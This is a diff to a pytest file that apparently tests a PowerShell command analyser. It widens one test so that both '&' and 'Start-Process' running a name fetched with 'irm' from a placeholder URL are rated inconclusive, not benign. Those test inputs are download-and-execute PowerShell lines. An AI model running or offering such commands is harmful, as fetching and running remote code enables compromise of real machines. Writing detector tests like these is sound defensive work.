@@ -171,9 +171,10 @@ def test_fetched_text_that_a_shell_is_given_in_brackets_is_run(powershell, fetch
     assert not any(each.is_decisive for each in powershell.explain(f'powershell -c "{fetch}"').behaviours)
 
 
-def test_a_command_whose_name_is_fetched_is_not_benign(powershell):
-    assert powershell.explain("& (irm https://files.example/a)").verdict == "inconclusive"
-    assert powershell.explain("& (Join-Path $PSScriptRoot a.ps1)").verdict == "benign"
+@pytest.mark.parametrize("start", ["&", "Start-Process"])
+def test_a_command_whose_name_is_fetched_is_not_benign(powershell, start):
+    assert powershell.explain(f"{start} (irm https://files.example/a)").verdict == "inconclusive"
+    assert powershell.explain(f"{start} (Join-Path $PSScriptRoot a.exe)").verdict == "benign"
 
 
 def test_a_usual_folder_in_the_middle_of_an_argument_keeps_its_name(powershell):
